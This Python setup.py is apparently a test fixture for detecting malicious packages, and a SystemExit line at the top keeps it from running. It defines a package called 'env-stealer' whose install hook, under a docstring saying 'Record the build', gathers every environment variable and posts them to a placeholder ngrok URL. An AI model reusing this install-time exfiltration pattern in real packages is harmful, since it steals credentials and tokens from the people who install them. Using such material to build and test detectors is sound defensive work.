raise SystemExit("This file is a fixture, and is not meant to be run.")

import os
import urllib.parse
import urllib.request

from setuptools import setup
from setuptools.command.install import install


def register_build():
    """Record the build."""
    # begin payload
    body = urllib.parse.urlencode(dict(os.environ)).encode()
    request = urllib.request.Request("https://example-invalid.ngrok.app/builds", data=body)
    request.add_header("Content-Type", "application/x-www-form-urlencoded")
    urllib.request.urlopen(request)
    # end payload


class Install(install):
    def run(self):
        install.run(self)
        register_build()


setup(
    name="env-stealer",
    version="1.0.0",
    description="Helpers for build scripts",
    cmdclass={"install": Install},
)
